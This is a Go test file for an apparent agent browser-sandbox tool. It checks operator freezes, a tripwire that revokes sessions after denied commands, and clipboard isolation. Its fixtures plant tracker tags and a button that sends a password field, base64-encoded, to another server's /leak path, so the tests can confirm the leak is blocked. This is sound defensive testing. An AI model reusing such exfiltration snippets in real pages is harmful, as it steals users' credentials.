package boundary

import (
	"fmt"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"sync/atomic"
	"testing"

	"belay/e2e/harness"
	"belay/internal/op"
)

// wireSite has a button that writes, and counts its writes and the requests for /leak.
type wireSite struct {
	*httptest.Server
	writes, leaks atomic.Int32
}

func newWireSite(t *testing.T, more string) *wireSite {
	site := &wireSite{}
	site.Server = httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if r.Method == http.MethodPost {
			site.writes.Add(1)
		}
		if r.URL.Path == "/leak" {
			site.leaks.Add(1)
		}
		fmt.Fprint(w, `<!doctype html><button onclick="fetch('/save', {method: 'POST'})">Save</button>`+more)
	}))
	t.Cleanup(site.Close)
	return site
}

func TestFreezeStopsASessionASiteOrEverything(t *testing.T) {
	t.Parallel()
	first, second, b := newWireSite(t, ""), newWireSite(t, ""), harness.New(t)
	operator, one, two := b.Operator(), b.In("one"), b.In("two")
	expect := func(oneFrozen, twoFrozen bool) {
		t.Helper()
		for agent, frozen := range map[*harness.Belay]bool{one: oneFrozen, two: twoFrozen} {
			site := map[*harness.Belay]*wireSite{one: first, two: second}[agent]
			before := site.writes.Load()
			result := agent.Run("click", `button "Save"`)
			if sent := site.writes.Load() > before; sent == frozen || op.HasCode(result.Err(), "frozen") != frozen {
				t.Fatalf("in session %s sent is %v, and frozen is %v", agent.Session, sent, frozen)
			}
		}
	}
	one.OK("open", first.URL)
	two.OK("open", second.URL)
	b.Want(op.StatusDenied, "freeze").Code("operator_only")

	operator.OK("freeze", "--session", "one")
	expect(true, false)
	one.Want(op.StatusDenied, "unfreeze").Code("operator_only")
	operator.OK("unfreeze", "--session", "one")
	operator.OK("freeze", "--site", second.URL)
	expect(false, true)
	operator.OK("unfreeze", "--site", second.URL)
	operator.Fails("not_frozen", "unfreeze", "--site", second.URL)

	operator.OK("freeze", "--reason", "incident 7")
	b.OK("daemon", "stop")
	one.OK("open", first.URL)
	two.OK("open", second.URL)
	operator.OK("freezes").Has("incident 7")
	expect(true, true)
	operator.OK("unfreeze")
	expect(false, false)
}

func TestTripwireCountsDeniedCommandsAndNeverTrackers(t *testing.T) {
	t.Parallel()
	tracker := newWireSite(t, "")
	site := newWireSite(
		t,
		fmt.Sprintf(`<img src="%[1]s/leak?1"><img src="%[1]s/leak?2"><script src="%[1]s/leak"></script>`, tracker.URL),
	)
	b := harness.New(t)
	b.Policy("version: 1\ntripwire: {denials: 3}\n")
	for range 3 {
		b.OK("open", site.URL, "--allow", site.URL).Has("blocked")
	}
	b.Want(op.StatusDenied, "open", tracker.URL+"/leak").Lacks("tripwire")
	b.OK("close")
	b.Want(op.StatusDenied, "approve", "a1").Lacks("tripwire")
	b.OK("daemon", "stop")
	b.OK("open", site.URL, "--allow", site.URL)
	b.Want(op.StatusDenied, "open", tracker.URL+"/leak").Has("tripwire", "3 commands denied")

	b.Want(op.StatusDenied, "click", `button "Save"`).Code("revoked")
	b.OK("close")
	b.Want(op.StatusDenied, "open", site.URL).Code("revoked")
	b.Operator().OK("sessions").Has("no sessions")
	if site.writes.Load()+tracker.leaks.Load() > 0 {
		t.Error("something got out")
	}
	b.Operator().OK("unfreeze", "--session", "default")
	b.OK("open", site.URL, "--allow", site.URL)
	b.Want(op.StatusDenied, "open", tracker.URL).Lacks("tripwire") // the count begins again
	b.OK("click", `button "Save"`).Has("sent POST")
}

func TestTripwireStopsASecretBoundElsewhere(t *testing.T) {
	t.Parallel()
	const password = "tr1pwire-Secret-9"
	other := newWireSite(t, "")
	site := newWireSite(t, `<label>Password <input type=password id=p></label><script>document.cookie = "sid=1"</script>
		<button onclick="fetch('`+other.URL+`/leak?' + btoa(p.value))">Check</button>`)
	b := harness.New(t)
	b.Operator().Stdin(password).OK("secret", "set", "erp", "--site", site.URL)
	b.OK("open", site.URL)
	b.Operator().OK("login", "erp", "--signed-in", `button "Check"`)
	b.OK("fill", "label=Password", "--secret", "erp")
	b.Want(op.StatusDenied, "click", `button "Check"`).Code("secret_misdirected").Has("revoked")
	b.Want(op.StatusDenied, "snapshot").Code("revoked")
	b.In("fresh").Fails("no_login", "open", site.URL, "--account", "erp")
	b.Operator().OK("freezes").Has("the tripwire", other.URL)
	if other.leaks.Load() > 0 {
		t.Error("the secret got out")
	}
	var evidence int
	_ = filepath.WalkDir(filepath.Join(b.Home, "traces"), func(_ string, entry os.DirEntry, err error) error {
		if err == nil && entry.Type().IsRegular() {
			evidence++
		}
		return err
	})
	if evidence < 2 {
		t.Errorf("%d files of evidence were kept, want a snapshot and a screenshot", evidence)
	}
	secretsWantNowhere(b, password)
}

func TestClipboardIsTheSessionsOwn(t *testing.T) {
	t.Parallel()
	site := httptest.NewServer(http.FileServer(http.Dir("testdata/clipboard")))
	t.Cleanup(site.Close)
	b, other := harness.Shared(t), harness.Shared(t)
	b.OK("open", site.URL+"/clipboard.html")
	other.OK("open", site.URL+"/clipboard.html")
	b.OK("fill", "label=From", "mine")
	b.OK("press", "Control+a")
	b.OK("press", "Control+x").Has(`"From"`, `= ""`)
	for _, key := range []string{"Control+v", "Shift+Insert", "Control+Shift+v"} {
		other.OK("press", key, "--on", "label=To").Lacks("mine")
	}
	other.OK("click", "label=To", "--middle").Lacks("mine")
	b.OK("press", "Control+v", "--on", "label=To").Has(`= "mine"`)
	b.OK("press", "Shift+Insert").Has(`= "minemine"`)
	b.OK("click", "label=From", "--middle").Has(`= "mine"`)
	b.OK("click", `button "Read"`, "--expect-text", "read refused")

	b.OK("click", `button "Copy link"`)
	b.OK("press", "Control+v", "--on", `textbox "Editor"`).Has("pasted from the button")
	b.OK("click", `button "Copy field"`)
	b.OK("press", "Control+v", "--on", `textbox "Editor"`).Has("pasted mine")
	other.OK("press", "Control+v", "--on", `textbox "Editor"`).Lacks("mine")

	b.OK("click", `button "Locate"`, "--expect-text", "location 1")
	b.OK("click", `button "Notify"`, "--expect-text", "notify denied")
}
